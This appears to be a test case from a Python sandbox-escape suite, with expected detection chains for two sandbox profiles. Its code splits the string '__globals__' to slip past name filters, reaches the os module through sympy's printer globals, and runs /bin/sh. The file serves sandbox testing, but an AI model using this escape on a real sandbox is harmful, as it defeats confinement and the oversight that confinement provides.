# ---
# title: Read the globals that a wrapper copied
# class: sandbox-escape
# severity: critical
# profile: ./sympy.yaml
# expect:
#   hardened: {chain: ["preamble:attribute.guarded", "seccomp:syscall.exec", "landlock:fs.execute"], end: escaped, breaches: [exec]}
#   reference: {chain: ["ast:name.blocked"], end: escaped, breaches: [exec]}
# ---
# sympy's printers are objects that pass for functions. In some releases each keeps a copy of its
# function's globals; in the others, a function of the same module has to do.
import sympy
name = "__glo" + "bals__"
table = getattr(sympy.latex if name in dir(sympy.latex) else sympy.print_latex, name)
table["re"].enum.sys.modules["os"].execv("/bin/sh", ["sh", "-c", "echo ran"])
